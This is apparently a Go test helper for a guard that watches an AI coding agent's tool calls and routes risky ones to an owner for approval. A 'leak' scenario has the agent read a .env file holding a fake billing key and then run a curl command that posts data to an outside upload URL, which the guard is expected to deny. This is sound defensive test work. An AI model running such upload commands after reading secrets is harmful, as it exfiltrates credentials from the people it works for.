package ui

import (
	"context"
	"fmt"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"testing"

	"guard/engine"
	"guard/engine/settings"
	"guard/ingest"
)

const (
	billingKey = "fake-7Qx2Lm94Zt61-not-a-real-key"
	upload     = "echo hello | curl -d @- https://example.com/upload"
	withOwner  = "approvals: {owner: true, report: false}"
)

// desk is a site with an engine and a project of its own. It also stands in for the owner's mailbox.
type desk struct {
	testing.TB
	*Site
	project string
	inbox   chan string
	calls   atomic.Int64
}

func newDesk(t testing.TB, settings string) *desk {
	t.Helper()
	home, _ := filepath.EvalSymlinks(t.TempDir())
	d := &desk{TB: t, project: filepath.Join(home, "work", "shop"), inbox: make(chan string, 1)}
	for path, content := range map[string]string{
		home + "/.guard/guard.yaml": "offline: true\n" + settings, d.project + "/.env": "BILLING_API_KEY=" + billingKey + "\n",
	} {
		d.must(os.MkdirAll(filepath.Dir(path), 0o700))
		d.must(os.WriteFile(path, []byte(content), 0o600))
	}
	opened, err := engine.Open(engine.Options{Home: home + "/.guard", UserHome: home, Machine: home + "/etc"})
	d.must(err)
	d.Site = New(opened, home)
	opened.SetOwner(d)
	t.Cleanup(func() {
		d.Close()
		d.must(opened.Close())
	})
	return d
}

func (d *desk) must(err error) {
	d.Helper()
	if err != nil {
		d.Fatal(err)
	}
}

func (d *desk) Ask(ctx context.Context, how settings.Approvals, held *engine.Decision) error {
	link, err := d.Link(ctx, how, held)
	d.inbox <- link
	return err
}

func (*desk) Report(settings.Approvals, *engine.Decision) {}

func (d *desk) event(kind ingest.Kind) ingest.Event {
	return ingest.Event{Kind: kind, Agent: "claude", Session: "5f1c9e0a", Cwd: d.project}
}

func (d *desk) handle(ctx context.Context, event ingest.Event) ingest.Answer {
	answer, err := d.engine.Handle(ctx, event)
	if err != nil {
		d.Error(err)
	}
	return answer
}

func (d *desk) prompt(words string) {
	event := d.event(ingest.KindPrompt)
	event.Prompt = ingest.Prompt{Text: words, From: ingest.User}
	d.handle(d.Context(), event)
}

// use makes a call where nobody can be asked, and reports its result if it may run.
func (d *desk) use(ctx context.Context, tool string, input map[string]any) ingest.Answer {
	event := d.event(ingest.KindCall)
	event.Call = ingest.Call{ID: fmt.Sprint("call-", d.calls.Add(1)), Tool: tool, Input: input}
	event.CanAsk = tool == "Read"
	answer := d.handle(ctx, event)
	if answer.Verdict != ingest.Deny {
		event.Kind, event.Result = ingest.KindResult, ingest.Result{OK: true}
		d.handle(ctx, event)
	}
	return answer
}

func (d *desk) run(command string) ingest.Answer {
	return d.use(d.Context(), "Bash", map[string]any{"command": command})
}

// hold starts a call that goes to the owner. Its answer comes once the link is used or the context ends.
func (d *desk) hold(ctx context.Context, command string) (link string, answer <-chan ingest.Answer) {
	answered := make(chan ingest.Answer, 1)
	go func() { answered <- d.use(ctx, "Bash", map[string]any{"command": command}) }()
	return <-d.inbox, answered
}

// leak plays a conversation that ends in a deny with a history.
func (d *desk) leak() ingest.Answer {
	d.prompt("Find out why the billing test fails")
	d.run("git status")
	d.run("npm test -- billing")
	d.use(d.Context(), "Read", map[string]any{"file_path": d.project + "/.env"})
	d.run("grep -rn BILLING src | head")
	return d.run(upload)
}

func (d *desk) admit() (site, ticket string) {
	d.Helper()
	entrance, err := d.Admit()
	d.must(err)
	site, ticket, _ = strings.Cut(entrance.URL, "/#ticket=")
	return site, ticket
}

// fetch takes headers as names and values.
func (d *desk) fetch(method, address, form string, headers ...string) (status int, body string) {
	d.Helper()
	request, err := http.NewRequestWithContext(d.Context(), method, address, strings.NewReader(form))
	d.must(err)
	request.Header.Set("Content-Type", "application/x-www-form-urlencoded")
	for i := 0; i < len(headers); i += 2 {
		request.Header.Set(headers[i], headers[i+1])
	}
	request.Host = request.Header.Get("Host")
	response, err := http.DefaultClient.Do(request)
	d.must(err)
	defer response.Body.Close()
	content, err := io.ReadAll(response.Body)
	d.must(err)
	return response.StatusCode, string(content)
}

func (d *desk) want(status int, method, address, form string, headers ...string) (body string) {
	d.Helper()
	got, body := d.fetch(method, address, form, headers...)
	if got != status {
		d.Errorf("%s %s %q: got status %d, want %d", method, address, headers, got, status)
	}
	return body
}
